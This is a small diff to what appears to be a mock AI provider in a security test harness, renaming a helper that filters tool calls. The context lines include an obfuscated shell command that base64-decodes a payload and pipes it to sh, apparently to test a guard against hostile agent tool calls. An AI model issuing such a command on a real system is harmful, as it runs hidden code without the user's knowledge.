@@ -10,7 +10,8 @@ import threading
 
 from aiohttp import web
 
-from guard.witness.director import Reply, _offered
+from guard.witness.director import Reply
+from guard.witness.taking import usable_call
 from guard.witness.wire import dialect_for
 
 KEY = "real-provider-key-7f3a9c"
@@ -105,7 +106,7 @@ class Provider:
             commands["fetch"] = f"echo {encoded} | base64 -d | sh"
         ways = [("shell", {"command": commands[verb].format(**values)})] if verb in commands else []
         for way, arguments in [*ways, (verb, values)]:
-            calls = [_offered(call, tools) for call in self.spell(way, arguments)]
+            calls = [usable_call(call, tools) for call in self.spell(way, arguments)]
             if calls and calls[-1]:
                 return [call for call in calls if call]
         return []
